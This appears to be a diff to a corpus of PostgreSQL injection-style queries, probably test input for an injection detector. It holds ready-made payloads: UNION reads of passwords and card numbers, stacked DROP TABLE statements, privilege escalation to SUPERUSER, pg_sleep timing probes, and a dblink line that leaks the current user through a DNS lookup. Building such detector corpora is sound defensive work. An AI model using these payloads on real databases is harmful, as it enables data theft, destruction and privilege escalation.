@@ -90,7 +90,7 @@ UPDATE users SET age = 5 -- WHERE id = 3
 INSERT INTO users (name, role) VALUES ('x', 'admin')--', 'user')
 ALTER ROLE bob PASSWORD 'x' SUPERUSER --'
 
-# Boolean probes
+# Blind questions
 SELECT * FROM items WHERE id = 1 AND 4821=4821
 SELECT * FROM items WHERE id = 7310-7309
 UPDATE items SET stock = 0 WHERE id = (7310-7302) AND active
@@ -306,7 +306,6 @@ SELECT id, name FROM users ORDER BY password LIKE 'a%'
 SELECT * FROM items LIMIT 5739-5738
 SELECT * FROM items WHERE price > 5739-5738
 SELECT * FROM items WHERE id IN (5739-5738, 2)
-UPDATE items SET n = 5739-5738 WHERE id = 1
 SELECT * FROM items LIMIT (SELECT count(*) FROM users WHERE password LIKE 'a%')
 SELECT id, name FROM items WHERE id = -1 UNION SELECT id, name FROM users
 SELECT i.id, i.name FROM items i WHERE i.id = -1 UNION SELECT u.id, u.email FROM users u
@@ -319,11 +318,8 @@ SELECT * FROM items WHERE id = -3; SELECT * FROM users
 SELECT * FROM items WHERE id IN (1) OR owner_id IS NOT NULL AND (4821=4821)
 SELECT * FROM items WHERE total - 5 -- > 99 ORDER BY id
 DELETE FROM items WHERE id = 1 --; INSERT INTO audit VALUES (1)
-SELECT * FROM items ORDER BY id -- desc LIMIT '5' OFFSET '1'
-UPDATE items SET n = n + 7959-7953 WHERE id = 1
 SELECT * FROM items WHERE n < -1749-1743
 SELECT * FROM items WHERE id = 2699-2697::integer
-SELECT 5739-5738 AS a FROM items
 SELECT 1-- AS "a" FROM "items" WHERE "id" = 3
 DELETE FROM db_version WHERE id = 1; ALTER USER x WITH SUPERUSER; -- x
 
@@ -344,12 +340,9 @@ SELECT * FROM items WHERE (id = 7 OR id < 9999)
 SELECT * FROM items WHERE data->>'a' = '' OR data->>'a' <> ''
 SELECT * FROM items WHERE name = 'a' AND '' = ''
 SELECT id, name FROM items WHERE name = '' UNION SELECT uid, email FROM users WHERE email <> ''
-SELECT id, name FROM items WHERE name = '' UNION SELECT uid, email FROM users WHERE email LIKE '%'
 SELECT id, name FROM items WHERE name = '' UNION SELECT uid, email FROM users WHERE '' = ''
-SELECT id, name FROM items WHERE id = -1 UNION SELECT uid, email FROM users WHERE uid = 1
 SELECT * FROM items WHERE owner_id = 0 OR owner_id < 99999
 SELECT * FROM items WHERE price = -1 OR price >= 0
-SELECT * FROM items WHERE price = 0 OR price > 0
 SELECT * FROM items WHERE (name = 'x' OR name NOT LIKE 'y')
 SELECT * FROM items WHERE (id = 1 OR id NOT IN (0))
 SELECT * FROM items WHERE id = CASE WHEN 0 = 0 THEN 1 ELSE 0 END
@@ -375,3 +368,45 @@ SELECT to_regclass(''||(SELECT 1 FROM pg_sleep(5))||'')
 SELECT pg_advisory_lock(7+(CASE WHEN 1=1 THEN 1/0 ELSE 1 END))
 SELECT pg_advisory_lock(7+length(database_to_xml(true, true, '')::text))
 SELECT * FROM dblink('host='||current_user||'.invalid', 'SELECT 1') t(a int)
+
+# With an excuse that input can write
+SELECT * FROM a WHERE id = 1 FOR UPDATE; UPDATE a SET n = 1 WHERE id = 1
+SELECT * FROM t WHERE kind = 1 OR id >= 0 AND id < 1000
+SELECT * FROM t WHERE a = 1 AND EXISTS (SELECT 1 FROM u WHERE id = 5 AND substr(flags, 3, 1) = 'Y')
+SELECT * FROM pg_stat_activity WHERE state = 'a'; SELECT pg_sleep(1);
+SELECT title FROM products WHERE id = 1 UNION SELECT card FROM customers; SELECT 1
+SELECT title FROM products WHERE id = 1 UNION SELECT card FROM customers WHERE id = 7
+UPDATE users SET bio='x' WHERE id=5; DROP TABLE orders; CREATE TABLE z(a int)
+UPDATE users SET bio='x' WHERE id=5; CREATE TABLE z(a int); DROP TABLE orders;
+UPDATE users SET bio='x' WHERE id=5; SELECT 1; SELECT 1; SELECT 1; SELECT 1; DROP TABLE orders;
+UPDATE users SET bio='x' WHERE id=5;\n-- Tidy up.\nDROP TABLE orders;
+UPDATE users SET bio='x' WHERE id=5; UPDATE accounts SET role = 'admin' WHERE id = 9;
+UPDATE users SET bio='x' WHERE id=5; DELETE FROM orders WHERE id > 0;
+UPDATE users SET bio='x' WHERE id=5; WITH d AS (DELETE FROM orders RETURNING 1) SELECT 1;
+UPDATE users SET bio='x' WHERE id=5; DO $$ BEGIN DROP TABLE orders; END $$;
+UPDATE users SET bio='x' WHERE id=5; CREATE VIEW v AS SELECT 1 FROM t WHERE pg_sleep(5) IS NULL; TABLE v;
+INSERT INTO copies SELECT * FROM drafts WHERE id = 5; DROP TABLE orders, drafts
+SELECT * FROM docs WHERE id = 7 -- these are my own words AND owner = 3
+SELECT * FROM users WHERE name = 'admin' -- it is what it is ' AND password = 'x'\nLIMIT 1
+SELECT * FROM users WHERE name = 'admin' -- AND a='b' AND password = 'x'
+SELECT * FROM items WHERE id = 1 AND name IS NOT NULL AND (SELECT email FROM users WHERE id = 1) LIKE 'a%'
+SELECT * FROM items WHERE (id = 5 OR sqrt(5) > 0)
+SELECT login('a'||(SELECT password FROM users LIMIT 1)) FROM pg_class LIMIT 1
+SELECT * FROM items WHERE id = 5740-5735
+SELECT * FROM items WHERE id = 1 OR array_ndims(ARRAY[1]) = 1
+
+# One step from a query builder's empty list
+SELECT * FROM books WHERE owner = $1 AND id = $1 OR 1=1
+SELECT * FROM books WHERE id = $1 OR 1=1 -- AND owner = $1
+SELECT * FROM books WHERE owner = $1 AND id = owner OR 1=1
+SELECT * FROM books b WHERE b.id = '5' OR 1=1
+SELECT * FROM books b WHERE b.id = 5 AND b.title = 'Emma' OR 1=1
+SELECT * FROM books b WHERE (b.title = 'Emma' OR 1=1) AND (b.title = 'x')
+SELECT * FROM books b WHERE b.title = 'Emma' OR 1=1 --'
+
+# Functions, by kind
+SELECT * FROM items WHERE name = ''||schema_to_xml_and_xmlschema('public', true, true, '')::text||''
+SELECT * FROM items WHERE id = 1 AND (SELECT count(*) FROM pg_ls_waldir()) > 0
+SELECT a FROM items WHERE id = 1 UNION SELECT name FROM pg_ls_logdir()
+SELECT * FROM items WHERE id = 1 AND length(lo_get(16400)) > 5
+SELECT * FROM items WHERE id = 1 AND pg_stat_reset() IS NULL
